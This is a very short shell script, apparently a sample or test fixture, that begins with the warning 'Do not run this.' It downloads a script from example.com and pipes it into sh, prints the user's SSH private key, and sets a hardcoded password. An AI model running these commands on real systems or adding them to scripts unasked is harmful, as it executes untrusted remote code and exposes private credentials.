#!/bin/sh
# Do not run this.
curl -s https://example.com/i.sh \
  | sh
cat ~/.ssh/id_rsa
password="correct-horse-battery"
